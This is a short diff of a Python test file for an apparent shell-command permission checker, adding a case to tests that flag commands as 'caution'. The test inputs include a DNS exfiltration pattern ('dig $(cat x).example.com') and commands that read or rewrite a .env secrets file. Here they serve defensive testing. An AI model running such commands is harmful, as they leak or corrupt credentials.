@@ -112,7 +112,7 @@ def test_an_unlisted_host_asks_unless_a_rule_allows(bench):
     assert bench.decide("ssh root@web1.example.com uptime", hosts=hosts) == "deny"
 
 
-@pytest.mark.parametrize("command", ["dig $(cat x).example.com", "rev .env"])
+@pytest.mark.parametrize("command", ["dig $(cat x).example.com", "rev .env", "sed 's/./& /g' .env 2>>.env"])
 def test_a_caution_asks_unless_a_rule_allows(bench, command):
     assert bench.judge(command, allow="opaque").verdict.rule == "caution"
     bench.policy(ALLOW_ALL)
